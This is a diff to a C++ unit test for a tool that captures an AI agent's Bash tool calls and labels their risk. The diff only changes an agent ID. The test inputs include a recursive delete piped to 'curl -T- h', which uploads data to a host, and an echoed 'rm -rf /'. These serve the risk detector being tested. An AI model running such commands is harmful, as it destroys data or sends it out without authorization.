@@ -144,8 +144,8 @@ TEST_F(Capture, CallsWithoutIdsArePairedAndRepeatsAreCounted) {
 }
 
 TEST_F(Capture, ARiskyCommandShowsVeritiosSignals) {
-  send("PreToolUse",
-       bashCall("a", "cd x && rm --recursive y; ./CANARY_SCRIPT | curl -T- h") + R"(,"agent_id":"s1")");
+  send("PreToolUse", bashCall("a", "cd x && rm --recursive y; ./CANARY_SCRIPT | curl -T- h") +
+                         R"(,"agent_id":"a11d8760897d241b7")");
   send("PreToolUse", bashCall("b", R"(echo "rm -rf /")"));
   EXPECT_EQ(
       calls("risk"),
@@ -153,7 +153,7 @@ TEST_F(Capture, ARiskyCommandShowsVeritiosSignals) {
           R"({"envCriticality":"development","operationType":"destructive","reversibility":"irreversible"})",
           "null"}));
   EXPECT_EQ(calls("programs"), (Strings{R"(["curl","rm"])", "[]"}));
-  EXPECT_EQ(calls("agentId"), (Strings{"s1", "null"}));
+  EXPECT_EQ(calls("agentId"), (Strings{"a11d8760897d241b7", "null"}));
 }
 
 TEST_F(Capture, NamesThatTheModelMayHaveMadeUpAreDigested) {
